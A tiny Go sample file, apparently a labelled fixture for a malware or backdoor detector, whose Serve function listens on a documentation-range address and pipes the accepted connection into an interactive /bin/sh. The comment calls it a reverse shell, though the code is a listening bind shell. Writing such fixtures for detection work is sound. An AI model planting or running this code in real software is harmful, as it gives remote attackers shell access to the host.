// An accepted connection is copied into a shell's input pipe.
package sample

import (
	"io"
	"net"
	"os/exec"
)

func Serve() {
	listener, _ := net.Listen("tcp", "192.0.2.10:9")
	conn, _ := listener.Accept()
	shell := exec.Command("/bin/sh", "-i")
	input, _ := shell.StdinPipe()
	go io.Copy(input, conn)
	shell.Run() // expect: reverse-shell
}
